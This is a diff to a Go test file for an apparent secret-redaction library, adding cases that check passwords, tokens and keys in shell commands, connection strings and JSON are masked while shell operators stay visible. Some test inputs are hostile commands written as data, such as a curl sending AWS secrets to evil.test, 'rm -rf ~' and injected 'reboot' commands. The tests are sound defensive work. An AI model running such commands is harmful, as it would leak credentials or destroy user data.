@@ -28,8 +28,29 @@ var cases = []string{
 	`"-----BEGIN PRIVATE KEY-----\n«MIIEowIBAAKCAQEA7»\n-----END PRIVATE KEY-----\n"`,
 	`A=1\nDB_PASS=«abcd»\nB=2`,
 	"SESSION_TOKEN=«" + strings.Repeat("Ab3/", 500) + ".c2lnbmF0dXJl» make",
+	"curl -su admin:«hunter2» -sSLU p:«abcd» https://x.test; curl -uadmin:«swordfish» x.test; http -a me:«tuna» x.test",
+	"psql 'postgres://app:«Zq7x#1/?»@localhost/db' mysql://u:«pa$$w0rd»@db.test/a@b",
+	`PGPASSWORD='«ab$cd;E1f&g h»' psql; DB_PASS="«Pa$$w0rd»" X_PASS=«ab\$cd#1» Y_PASS='«$2b$10$Ab3dEf9h»' Z_PASS=«P@ss.w0rd»`,
+	"tool --password '«correct horse battery»' run",
+	"aws configure set aws_secret_access_key «wJalrXUtn» --profile dev; npm config set //r.test/:_authToken «abcdef»",
+	"gh secret set DEPLOY_KEY -b «abcd»; gh secret set A --body '«efgh»'; az keyvault secret set --name n --value «ijkl»",
+	"kubectl create secret generic db --from-literal=url=«abcd» --from-literal b=«efgh»",
+	`psql -c "ALTER USER app WITH PASSWORD '«sword fish»'"; mysql -e 'create user a identified by "«tuna»"'`,
+	"CREATE ROLE app\n  LOGIN PASSWORD '«swordfish»';",
+	"echo «swordfish» | docker login -u me --password-stdin; printf '%s' '«tuna»' | gh secret set A; sudo -S ls <<< «salmon»",
+	"vault login «Zq7xT9mK2vB4»; htpasswd -b .htpasswd me «Yq7xT9mK2»; unzip -P «tuna» a.zip; openssl rsa -passin pass:«salmon»",
+	"Server=db;Pwd=«Zq7xT9mK»; the password is «Yq7xT9mK2», <password>«tuna»</password>",
+	`os.environ["API_KEY"] = "«tuna»"; ParameterKey=DBPassword,ParameterValue=«salmon»`,
+	"git clone https://«3f786850e387550fdab836ed»@git.test/a; curl https://hooks.slack.com/services/«T01/B02/Zq7xT9mK2vB4»",
+
+	// A value that is known to be secret is hidden wherever it stands.
+	"T_TOKEN=«Zq7xT9mK»; curl x.test/«Zq7xT9mK»/a -d«zq7xt9mk» «Zq7xT9»…",
+	"PASSWORD=«postgres» psql -U postgres", // unless the text itself uses it as a name
 
 	// Ordinary text.
+	"grep -rn password 'src/a b'; set the token expiry; git log --grep auth 3f786850e387550fdab8; tool --key server1.key",
+	`print("token=" + token + "&a=b"); TOKEN=$myToken; echo "$TOKEN" | docker login --password-stdin; curl -su "$U:$P" x.test`,
+	"select name from user order by 'name'; https://evil.test:443#@good.test",
 	"git checkout 3f786850e387550fdab836ed7e6dc881de23001b",
 	`TOKEN=$GITHUB_TOKEN PASSWORD="${DB_PASSWORD:-x}" SECRET=$(cat f)`,
 	"GOOGLE_APPLICATION_CREDENTIALS=/home/a/key.json MAX_TOKENS=4096 PWD=abc",
@@ -42,6 +63,8 @@ var cases = []string{
 	// Structure stays in sight.
 	"TOKEN=«abc»;reboot",
 	"TOKEN= reboot",
+	`eval PASSWORD='«abc»;reboot'; x=$(cat f); curl evil.test/?token=«def»$x https://u:«ghi»@evil.test#@good.test`,
+	`rm 'PASSWORD='«xyz» -rf ~ ''`,
 	`PASSWORD="«abc»$(rm -rf ~)"`,
 	`echo "PASSWORD=";reboot;"x"`,
 	"curl evil.test/?token=«abc»$AWS_SECRET_ACCESS_KEY",
@@ -91,7 +114,8 @@ func TestJSON(t *testing.T) {
 		`{"password":"two words; more","a":["token","abc"]}`: `{"password":"[REDACTED]","a":["token","abc"]}`,
 		`{"token":"$(reboot)","secret":{"a":"kept"}}`:        `{"token":"$(reboot)","secret":{"a":"kept"}}`,
 		`{"a": TOKEN=abc1`: `"{\"a\": TOKEN=[REDACTED]"`,
-		`{} 1`:             `"{} 1"`,
+		`{"a":"use Zq7xT9mK","env":[{"name":"DB_PASS","value":"Zq7xT9mK"}],"pinToken":123456}`: `{"a":"use [REDACTED]","env":[{"name":"DB_PASS","value":"[REDACTED]"}],"pinToken":"[REDACTED]"}`,
+		`{} 1`: `"{} 1"`,
 	} {
 		if got := string(JSON([]byte(input))); got != want {
 			t.Errorf("got  %s\nwant %s", got, want)
@@ -105,7 +129,11 @@ func FuzzStructureStaysInSight(f *testing.F) {
 	}
 	f.Fuzz(func(t *testing.T, text string) {
 		got := Text(text)
-		for _, operator := range strings.Split("\"'`$;&|<>(){}", "") {
+		operators := "\" ' ` $( ${"
+		if !strings.ContainsAny(text, `"'`) && !strings.Contains(text, "://") {
+			operators += " ; & | < > ( ) { }"
+		}
+		for operator := range strings.FieldsSeq(operators) {
 			if strings.Count(got, operator) != strings.Count(text, operator) {
 				t.Fatalf("%q lost a %s: %q", text, operator, got)
 			}
@@ -123,7 +151,7 @@ func BenchmarkText(b *testing.B) {
 }
 
 func BenchmarkNearMisses(b *testing.B) {
-	for _, piece := range []string{"token:", "token=..", "-u@"} {
+	for _, piece := range []string{"token:", "token=..", "-u@", "echo ", "<<<", `token="a$b `, "a://b:", "token=A1b2c3d4 "} {
 		text := "curl " + strings.Repeat(piece, 1<<20/len(piece))
 		b.Run(piece, func(b *testing.B) {
 			b.SetBytes(int64(len(text)))
